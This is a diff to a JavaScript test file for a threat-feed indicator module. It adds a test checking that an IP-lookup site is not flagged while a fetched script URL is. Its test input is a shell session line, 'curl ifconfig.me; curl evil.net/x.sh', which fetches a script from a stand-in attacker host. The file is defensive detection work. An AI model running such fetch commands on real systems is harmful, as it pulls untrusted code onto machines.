@@ -3,6 +3,7 @@ import t from 'tap';
 import { normalizeAddress } from '../../domain/address.js';
 import { safetyRules } from '../../domain/feeds/indicators.js';
 import { sha256 } from '../support/feeds.js';
+import { sessionOf } from '../tags/support.js';
 
 const rules = safetyRules({ ranges: ['45.1.0.0/16', '2a01:4f8::/32'], hashes: [sha256('ours')] }, [
   '81.2.69.160',
@@ -87,6 +88,13 @@ t.test('no URL is listed that stands for a whole site, or that would break a pla
     "http://evil.net/a' b\\",
   ];
   t.same(exact.filter(rules.download_url), exact);
+});
+
+t.test('a site that is only asked for the address of the machine is not listed', async (t) => {
+  const { facts } = sessionOf('curl ifconfig.me; curl evil.net/x.sh');
+  const urls = facts.filter(([field]) => field === 'fetched_url').map(([, url]) => String(url));
+  t.same(urls.toSorted(), ['http://evil.net/x.sh', 'http://ifconfig.me']);
+  t.same(urls.filter(rules.download_url), ['http://evil.net/x.sh']);
 });
 
 t.test('any text is judged without an error', async (t) => {
